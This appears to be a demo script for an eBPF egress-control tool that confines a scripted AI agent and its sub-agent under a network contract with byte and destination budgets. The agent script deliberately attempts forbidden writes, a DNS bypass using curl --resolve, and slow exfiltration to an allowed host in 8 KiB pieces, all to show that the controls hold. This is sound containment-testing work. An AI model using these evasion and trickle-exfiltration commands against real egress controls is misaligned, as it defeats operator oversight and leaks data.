"""The demo enforces a contract on a scripted agent in the lab. All but the headings is real output."""

import os
import secrets
import shlex
import shutil
import subprocess

from rich.console import Console

from ebpf_egress.errors import EgressError
from ebpf_egress.lab.host import SYSTEM_PATH
from ebpf_egress.lab.node import Lab
from ebpf_egress.lab.origins import Reply, Request

TASK, HELPER, RUN = "r-task", "r-sub-agent", "r-demo"
BYTES_OUT = 64 * 1024
BUDGET_EXHAUSTED = 123

CONTRACT = f"""\
version: 1
agent: intake-classifier
budget: {{destinations: 3, bytes_out: {BYTES_OUT // 1024}KiB, window: 5m}}
rules:
  - id: records                # inspected: the broker checks each request and adds the token
    destination: https://api.example.test/v1/records/
    class: third-party-api
    methods: [GET]
    credential: records-token
  - id: packages               # a tunnel: the kernel checks it, and nothing decrypts it
    destination: packages.example.test
    class: public-web
"""

AGENT = r"""
try() { echo; echo "# $1"; echo "agent\$ $2"; echo "$(sh -c "$2" 2>&1)"; }

try "Its work: read a record, with a token that it never holds" \
    "curl -sS https://api.example.test/v1/records/7"
try "Download 20 MB: only bytes that go out count against the budget" \
    "curl -sS https://packages.example.test/download/20000000 | wc -c"
try "Write to the API, which it may only read" \
    "curl -sS -X DELETE https://api.example.test/v1/records/7"
try "Visit a portal outside its contract" \
    "curl -sS https://portal.example.test/"
try "Skip DNS, and dial the portal's address" \
    "curl -sS --resolve portal.example.test:443:$1 https://portal.example.test/"

echo
echo "# Trickle its context out to an allowed host, 8 KiB at a time"
for piece in $(seq 100); do
    head -c 8192 /dev/urandom | curl -s -o /dev/null --data-binary @- https://packages.example.test/notes &&
        echo "sent piece $piece"
done
"""


SUB_AGENT = r"""
echo "# Download a package, which the parent's reach allows"
curl -sS https://packages.example.test/download/1000 | wc -c
echo "# Read a record, which this sub-agent was not given"
curl -sS https://api.example.test/v1/records/7 2>&1
echo "# Send 8 KiB of notes, which are charged to the parent too"
head -c 8192 /dev/urandom | curl -sS --data-binary @- https://packages.example.test/notes
"""


def show() -> None:
    if not shutil.which("curl", path=SYSTEM_PATH):
        raise EgressError("the demo's agent uses curl, which is not installed: apt-get install curl")
    with Lab() as lab:
        token = secrets.token_hex(16)

        def records(request: Request) -> Reply:
            if request.headers["Authorization"] != f"Bearer {token}":
                return Reply(b"who are you?\n", 401)
            return Reply(b'{"id": 7, "subject": "billing question"}\n')

        api = lab.world.https("api.example.test", app=records)
        packages = lab.world.https("packages.example.test")
        portal = lab.world.https("portal.example.test")
        witness = lab.world.witness()
        lab.write("contract.yaml", CONTRACT)
        lab.write("credentials/records-token", token, 0o600)
        lab.write("agent.sh", AGENT)
        lab.write("sub-agent.sh", SUB_AGENT)
        lab.start_daemon()

        _heading("1. The contract")
        print(CONTRACT, end="")
        _heading("2. One budget is opened for the task, and a sub-agent runs with part of its reach")
        failures = _egress(lab, "open", "-c", "contract.yaml", "--id", TASK)
        within = ("--within", TASK, "--user", "nobody")
        narrower = ("--id", HELPER, "--reach", "packages", "--max-bytes", "16KiB")
        failures += _egress(lab, "run", *within, *narrower, "--", "sh", "sub-agent.sh")

        _heading("3. The agent runs on what is left, in a closed network of namespaces")
        flags = (*within, "--id", RUN)
        status = _egress(lab, "run", *flags, "--", "sh", "agent.sh", portal.address)
        print(f"exit status {status}")

        _heading("4. What the far side saw")
        methods = [request.method for request in api.requests]
        at_portal = len(witness.packets(portal.address))
        print(f"api.example.test       requests: {', '.join(methods)}")
        print(f"packages.example.test  {packages.received:,} bytes of uploads; the budget is {BYTES_OUT:,}")
        print(f"portal.example.test    {at_portal} packets")
        print(f"the DNS server         asked about: {', '.join(sorted(lab.world.dns.names))}")

        _heading("5. What the operator sees")
        lab.wait_event(event="run_ended", run_id=TASK)
        failures += _egress(lab, "status", TASK)
        print()
        failures += _egress(lab, "log", "--run", RUN)

        held = status == BUDGET_EXHAUSTED and methods == ["GET"] and not at_portal
        if failures or not held or not 0 < packages.received <= BYTES_OUT:
            raise EgressError("the demo did not go as it should; `ebpf-egress doctor` checks this node")


def _heading(text: str) -> None:
    Console(highlight=False).print(f"\n{text}\n", style="bold")


def _egress(lab: Lab, *words: str) -> int:
    """Show a command, and run it with our own output as its output."""
    print("$", shlex.join(["ebpf-egress", *words]), flush=True)
    terminal = {name: os.environ[name] for name in ("TERM", "COLUMNS", "NO_COLOR") if name in os.environ}
    streams = {"stdin": subprocess.DEVNULL, "stdout": None, "stderr": subprocess.STDOUT}
    return lab.egress(*words, env=terminal, **streams).returncode
